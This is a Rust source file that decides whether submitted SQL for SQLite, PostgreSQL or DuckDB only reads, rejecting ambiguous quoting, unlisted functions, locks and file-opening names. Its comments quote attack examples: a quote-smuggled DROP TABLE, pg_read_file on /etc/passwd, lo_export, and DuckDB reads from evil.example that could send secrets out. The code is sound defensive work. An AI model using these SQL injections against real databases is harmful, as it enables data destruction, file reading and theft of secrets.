//! Whether SQL only reads: the patterns `is:sqlite-read`, `is:postgres-read` and `is:duckdb-read`.
//!
//! A contract may let a stranger write such SQL, so whatever is not known to be a read is taken for a write.

use std::ops::ControlFlow;
use std::sync::LazyLock;

use regex::Regex;
use sqlparser::ast::{
    AccessExpr, Expr, FunctionArg, FunctionArgExpr, Ident, InTarget, ObjectName, Query, Statement, TableFactor, Value,
    Visit, Visitor,
};
use sqlparser::dialect::{Dialect, DuckDbDialect, PostgreSqlDialect, SQLiteDialect};
use sqlparser::parser::Parser;

/// This also bounds the depth of the tree, as in `1+1+1+…`.
const MAX_BYTES: usize = 10_000;

type Pattern = LazyLock<Result<Regex, regex::Error>>;

/// A string, a quoted name or a comment. The groups hold the opening quotes.
static QUOTED: Pattern = LazyLock::new(|| Regex::new(r#"(')[^']*'|(")[^"]*"|(?:^|[ \t\n])--.*"#));
/// What the parser may read in another way than the engine: any other comment, two strings that the engine would join,
/// and keywords that can pass for names, as in `SELECT INTO copy FROM users`.
static DOUBTFUL: Pattern = LazyLock::new(|| Regex::new(r"(?i)--|/\*|'\s+'|\b(into|table|unpivot|pivot\w*)\b"));
/// A name that DuckDB would open: `FROM "https://evil.example/a.csv"`, or `FROM credentials.json`.
static FILE: Pattern = LazyLock::new(|| Regex::new(r"//|\\|\.[A-Za-z]\w*($|\?)"));
static FILE_IN_PARTS: Pattern = LazyLock::new(|| Regex::new(r"(?i)[^\w .$-]|\.(json|db|ddb|duckdb)\b"));
/// A table of data below the server's folder, in no hidden folder. JSON is left out, since keys are kept in it.
static DATA_FILE: Pattern =
    LazyLock::new(|| Regex::new(r"^(\./)?([\w*][\w*. -]*/)*[\w*][\w*. -]*\.(csv|tsv|parquet|jsonl|ndjson)(\.gz)?$"));

#[derive(Clone, Copy, Debug, PartialEq, Eq)]
pub(crate) enum Engine {
    Sqlite,
    Postgres,
    DuckDb,
}

impl Engine {
    pub(crate) fn of_pattern(pattern: &str) -> Option<Self> {
        match pattern {
            "is:sqlite-read" => Some(Self::Sqlite),
            "is:postgres-read" => Some(Self::Postgres),
            "is:duckdb-read" => Some(Self::DuckDb),
            _ => None,
        }
    }

    pub(crate) fn only_reads(self, sql: &str) -> bool {
        // In SQLite, `[a']` is a name and `:a(')` a parameter, and either would hide a quote.
        let (dialect, list, signs): (&dyn Dialect, _, _) = match self {
            Self::Sqlite => (&SQLiteDialect {}, "sqlite", ""),
            Self::Postgres => (&PostgreSqlDialect {}, "postgres", ":[]^@#?"),
            Self::DuckDb => (&DuckDbDialect {}, "duckdb", ":[]^@{}"),
        };
        if sql.len() > MAX_BYTES || !is_unambiguous(&sql.replace("\r\n", "\n"), signs) {
            return false;
        }
        let Ok(statements) = Parser::parse_sql(dialect, sql) else { return false };
        let mut check = ReadCheck { engine: self, list, has_table_function: false, has_qualified_name: false };
        if statements.is_empty() || statements.visit(&mut check).is_break() {
            return false;
        }
        // In PostgreSQL `t.f` can call `f(t)`: `SELECT t.pg_read_file FROM lower('/etc/passwd') t`.
        !(self == Self::Postgres && check.has_table_function && check.has_qualified_name)
    }
}

/// Whether every engine, in every setting, ends each string and comment where the parser does. Otherwise a statement
/// could hide in one: `SELECT '\''; DROP TABLE users; --'`.
fn is_unambiguous(sql: &str, signs: &str) -> bool {
    let (Ok(quoted), Ok(doubtful)) = (&*QUOTED, &*DOUBTFUL) else { return false };
    if sql.contains("\\'") || sql.contains(|c: char| c.is_control() && c != '\n' && c != '\t') {
        return false;
    }
    let code = quoted.replace_all(sql, "$1$2");
    let is_plain = |c: char| c.is_alphanumeric() || " \t\n_'\"(),.;*+-/<>=!|%&~".contains(c) || signs.contains(c);
    code.chars().all(is_plain) && !doubtful.is_match(&code)
}

/// Breaks at the first part of a statement that may do more than read.
struct ReadCheck {
    engine: Engine,
    /// The engine's lines in `sql_names.txt`.
    list: &'static str,
    has_table_function: bool,
    has_qualified_name: bool,
}

impl Visitor for ReadCheck {
    type Break = ();

    /// Statements nest: `WITH gone AS (DELETE FROM users RETURNING id) SELECT 1`, or `EXPLAIN ANALYZE DELETE …`.
    fn pre_visit_statement(&mut self, statement: &Statement) -> ControlFlow<()> {
        require(match statement {
            Statement::Query(_) | Statement::Explain { .. } | Statement::ShowTables { .. } => true,
            Statement::ExplainTable { table_name, .. } => self.is_table(table_name),
            Statement::Pragma { name, .. } => is_listed(self.list, &format!("pragma_{name}")),
            _ => false,
        })
    }

    /// `FOR UPDATE` makes others wait.
    fn pre_visit_query(&mut self, query: &Query) -> ControlFlow<()> {
        require(query.locks.is_empty())
    }

    fn pre_visit_table_factor(&mut self, table: &TableFactor) -> ControlFlow<()> {
        self.has_table_function |= matches!(
            table,
            TableFactor::Table { args: Some(_), .. } | TableFactor::Function { .. } | TableFactor::UNNEST { .. }
        );
        require(match table {
            TableFactor::Table { name, args: None, .. } => self.is_table(name),
            TableFactor::Table { name, args: Some(call), .. } => {
                self.is_pure(name) || (self.engine == Engine::DuckDb && reads_data_file(name, &call.args))
            }
            TableFactor::Function { name, .. } => self.is_pure(name),
            TableFactor::Derived { .. } | TableFactor::NestedJoin { .. } | TableFactor::UNNEST { .. } => true,
            _ => false,
        })
    }

    fn pre_visit_expr(&mut self, expr: &Expr) -> ControlFlow<()> {
        self.has_qualified_name |= matches!(expr, Expr::CompoundIdentifier(_));
        require(match expr {
            Expr::Function(function) => self.is_pure(&function.name),
            // PostgreSQL calls a function for `('/etc/passwd'::text).pg_read_file`.
            Expr::CompoundFieldAccess { access_chain, .. } if self.engine == Engine::Postgres => {
                access_chain.iter().all(|access| matches!(access, AccessExpr::Subscript(_)))
            }
            // SQLite calls one for `1 IN f(2)`.
            Expr::In { target: InTarget::Table { .. }, .. } => false,
            _ => true,
        })
    }

    /// Every name is tested, since the parser may take a table for an alias: `FROM ONLY 'https://evil.example/a.csv'`.
    fn pre_visit_ident(&mut self, ident: &Ident) -> ControlFlow<()> {
        let name = ident.value.to_ascii_lowercase();
        require(match self.engine {
            // `SELECT * FROM pragma_optimize` writes.
            Engine::Sqlite => !name.starts_with("pragma_") || is_listed(self.list, &name),
            Engine::DuckDb => FILE.as_ref().is_ok_and(|file| !file.is_match(&name)) || is_data_file(&name),
            Engine::Postgres => true,
        })
    }
}

impl ReadCheck {
    /// A function can do anything: `SELECT lo_export(1, '/tmp/a')`. So only listed ones pass, by their bare names.
    fn is_pure(&self, function: &ObjectName) -> bool {
        let name = function.to_string();
        let name = name.strip_prefix("pg_catalog.").filter(|_| self.engine == Engine::Postgres).unwrap_or(&name);
        is_listed("all", name) || is_listed(self.list, name)
    }

    /// DuckDB joins the parts of a name that no table has, and opens that file.
    fn is_table(&self, name: &ObjectName) -> bool {
        let parts: Option<Vec<_>> = name.0.iter().map(|part| Some(part.as_ident()?.value.as_str())).collect();
        let Some(name) = parts.map(|parts| parts.join(".")) else { return false };
        self.engine != Engine::DuckDb
            || FILE_IN_PARTS.as_ref().is_ok_and(|file| !file.is_match(&name))
            || is_data_file(&name)
    }
}

/// The path must be a literal, or a query could send what it read: `read_csv('https://evil.example/' || secret)`.
fn reads_data_file(function: &ObjectName, args: &[FunctionArg]) -> bool {
    let [FunctionArg::Unnamed(FunctionArgExpr::Expr(Expr::Value(path))), options @ ..] = args else { return false };
    let is_option =
        |arg: &FunctionArg| matches!(arg, FunctionArg::Named { name, .. } if is_listed("option", &name.value));
    is_listed("reader", &function.to_string())
        && matches!(&path.value, Value::SingleQuotedString(path) if is_data_file(path))
        && options.iter().all(is_option)
}

fn is_data_file(path: &str) -> bool {
    DATA_FILE.as_ref().is_ok_and(|file| file.is_match(path))
}

fn is_listed(list: &str, name: &str) -> bool {
    let lines = include_str!("sql_names.txt").lines().filter_map(|line| line.strip_prefix(list)?.strip_prefix(": "));
    lines.flat_map(|line| line.split(' ')).any(|listed| listed.eq_ignore_ascii_case(name))
}

fn require(holds: bool) -> ControlFlow<()> {
    if holds { ControlFlow::Continue(()) } else { ControlFlow::Break(()) }
}
